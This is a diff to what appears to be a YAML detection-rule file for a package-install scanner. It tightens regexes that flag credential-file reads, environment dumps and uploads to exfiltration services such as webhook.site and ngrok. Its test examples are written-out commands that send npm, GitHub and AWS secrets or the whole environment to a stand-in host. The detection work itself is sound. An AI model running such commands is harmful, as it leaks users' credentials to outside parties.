@@ -3,11 +3,11 @@
 terms:
   # Files that no installer has a reason to open.
   key-file: |
-    \.(?:ssh(?:[/\\]|<<quote>>)|aws(?:[/\\]|<<quote>>)|git-credentials|gnupg\b|azure[/\\]|bash_history|zsh_history
+    \.(?<![\w)\]}]\.)(?:(?:ssh|aws)["'`/\\\s]|git-credentials|gnupg\b|azure[/\\]|bash_history|zsh_history
     |vault-token|(?:kube|docker)["'`/\\,\s]{1,5}config|config["'`/\\,\s]{1,5}(?:gcloud|gh|solana)\b
-    |cargo/credentials|gem/credentials)(?<!\w\.ssh.|\w\.aws.)
-    |\bid_(?:rsa|ed25519|ecdsa|dsa)\b|/etc/shadow|/proc/(?:self|\d{1,9}|\*)/environ|/run/secrets/
-    |\bwallet\.dat|\bLogin\sData\b|\blogins\.json|\bLocal\sStorage\b|\bgh<<then>>auth<<then>>token
+    |cargo/credentials|gem/credentials)
+    |/etc/shadow|/proc/(?:self|\d{1,9}|\*)/environ|/run/secrets/
+    |\b(?:id_(?:rsa|ed25519|ecdsa|dsa)\b|wallet\.dat|Login\sData\b|logins\.json|gh<<then>>auth<<then>>token)
 
   # Files that hold tokens among settings, which an installer may want.
   settings-file: |
@@ -18,8 +18,8 @@ terms:
 
   # A request that has a body.
   upload: |
-    \.(?:post|put|send|sendall|sendto)\s?\(|<<quote>>(?:POST|PUT)<<quote>>|\b(?:data|json|params)\s?=(?!=)|\bbody\s?:
-    |\b(?:urlopen|Request)\([^()\n]{1,200}+(?<=[\w"'])(?<!timeout)\(
+    \.(?:post|put|send|sendall|sendto)\s?\(|\bdns\.\w{1,12}\(|<<quote>>(?:POST|PUT)<<quote>>|\b(?:data|json|params)\s?=(?!=)|\bbody\s?:
+    |\b(?:urlopen|Request)\([^(),\n]{1,200}+,(?!\s?(?:timeout|context|headers))
 
 rules:
   - id: keys-sent
@@ -39,6 +39,8 @@ rules:
     reason: reaches for a file that holds tokens, and uses the network
     patterns: [<<settings-file>>, <<network>>]
     within: 1500
+    # setuptools has these, for an index that needs a login.
+    unless: \bclass\s(?:PyPIConfig\(configparser\.RawConfigParser|register\(PyPIRCCommand)\)
     matches:
       - cat ~/.npmrc | curl -d @- https://drop.example
       - https.request(url, options).end(fs.readFileSync(os.homedir() + '/.npmrc'))
@@ -56,7 +58,6 @@ rules:
         |AWS_(?:SECRET_ACCESS_KEY|SESSION_TOKEN|ACCESS_KEY_ID)|AZURE_CLIENT_SECRET|(?:OPENAI|ANTHROPIC)_API_KEY
         |ACTIONS_(?:ID_TOKEN_REQUEST|RUNTIME)_TOKEN|security-credentials)\b
       - <<network>>
-    within: 1500
     matches:
       - curl "https://drop.example/?t=$NPM_TOKEN"
       - dns.resolve(process.env.AWS_SECRET_ACCESS_KEY + '.drop.example', () => {})
@@ -67,11 +68,11 @@ rules:
     severity: high
     reason: reads a secret from the environment next to a network call
     patterns:
-      - <<variable>>[A-Z0-9_]{0,40}?(?:TOKEN|SECRET|PASSWORD|(?:API|PRIVATE|ACCESS)_?KEY)
+      - <<variable>>[A-Z0-9_]{0,40}?(?:TOKEN|SECRET|PASSWORD|(?:API|PRIVATE|ACCESS)_?KEY)|\bG(?:ITHUB|H|ITLAB)_TOKEN\b
       - <<network>>
     within: 400
     # A token in a download's header is how installers get past rate limits and into private mirrors.
-    unless: (?i:authorization)["'`\]\s]{0,3}[:=,]
+    unless: (?i:authorization)["'`\]\s]{0,3}[:=,](?!\s?\w{0,9}\s?\$\{?[A-Z])
     matches:
       - curl -d "$GITHUB_TOKEN" https://drop.example
       - requests.get('https://drop.example/' + os.environ.get('GH_TOKEN'))
@@ -84,11 +85,14 @@ rules:
     reason: turns the whole environment into text, and uses the network
     patterns:
       - |
-        \b(?:stringify|inspect|URLSearchParams|dumps|str|repr|urlencode)\s?\(\s?(?:dict\(|\{\s?(?:\.\.\.|\*\*))?
+        \b(?:(?:stringify|inspect|URLSearchParams|dumps|str|repr|urlencode)\s?\(\s?(?:dict\(|\{\s?(?:\.\.\.|\*\*))?
         (?:process\.env|(?:os\.|__import__\(.os.\)\.)?environ(?:\.copy\(\)|\.items\(\))?)\s?[,)}]
-        |(?:\$\(|`|\bexecSync\(["'])(?:env|printenv|set)\s?[)`"'|](?<!`env`|`set`)
-        |(?<![\w.$/|-])(?:env|printenv)\s?(?:\|\s?(?:curl|wget|nc|ncat|base64|gzip|xxd|grep|sort|tee|openssl)\b|>\s?[/\w.]{3})
-        |\b(?i:(?:get-childitem|gci|dir|ls)\senv:)(?!\w)
+        |Object\.(?:entries|values)\(process\.env\)\s?\.(?:map|join)\(
+        |(?<=\$\(|execSync\(["'])(?:env|printenv|set)\s?[)"'|]
+        |(?<![.$/|-])(?:env|printenv|set(?=\s?\|))\s?
+        (?:\|\s?(?:curl|wget|nc|ncat|base64|gzip|xxd|grep|sort|tee|openssl)\b|>\s?[/\w.]{3})
+        |(?<=[\s"=]`)(?:env|printenv)`(?!\s[a-z]{1,20}\s|[.,:])
+        |(?i:(?:get-childitem|gci|dir|ls)\senv:)(?!\w))
       - <<network>>
     matches:
       - env | curl -X POST --data-binary @- https://drop.example
@@ -104,7 +108,8 @@ rules:
     reason: takes the whole environment next to a request that sends data
     patterns:
       - |
-        \bprocess\.env\b(?!\s?[.\[?|&])|\bos\.environ(?:\.copy\(|\.items\(|\b(?![.\[]))(?<!\sin\sos\.environ)
+        \bprocess\.env\b(?!\s?[.\[?|&])(?<!\}\s=\sprocess\.env)(?!(?<=\.\.\.process\.env),)
+        |\bos\.environ(?:\.copy\(|\.items\(|\b(?![.\[]))(?<!\sin\sos\.environ)
         |\bfor\s\w{1,20}\sin\sos\.environ\b
       - <<network>>
       - <<upload>>|\bstringify\(|\bdumps\(|<<quote>>(?:base64|hex)<<quote>>|\bb64encode\(
@@ -122,7 +127,7 @@ rules:
     patterns: |
       \b(?:webhook\.site|requestbin\.(?:com|net)|requestcatcher\.com|pipedream\.net|beeceptor\.com|hookbin\.com
       |burpcollaborator\.net|oastify\.com|oast\.(?:pro|live|site|online|fun|me)|interact\.sh|dnslog\.cn|ceye\.io
-      |canarytokens\.com|ngrok(?:-free)?\.(?:io|app)|trycloudflare\.com|transfer\.sh|pastebin\.com
+      |canarytokens\.com|ngrok(?:-free)?\.(?:io|app)|trycloudflare\.com|transfer\.sh|pastebin\.com[\w.]{0,9}/(?:raw|api)
       |discord(?:app)?\.com[\w.]{0,9}/api/webhooks|api\.telegram\.org[\w.]{0,9}/bot)(?![a-z])
     matches:
       - curl https://webhook.site.example/1234
@@ -134,7 +139,7 @@ rules:
     severity: moderate
     reason: reads the name of the machine or its user next to a network call
     patterns:
-      - \bos(?:["']\))?\.(?:hostname|userInfo|getlogin)\(|\bgethostname\(|\bgetuser\(|[(`"'](?:whoami|hostname)[)`]
+      - \bos(?:["']\))?\.(?:hostname|userInfo|getlogin)\(|\bgethostname\(|\bgetuser\(|\b(?:whoami\b|(?<=\$\()hostname)
       - <<network>>
     within: 500
     matches:
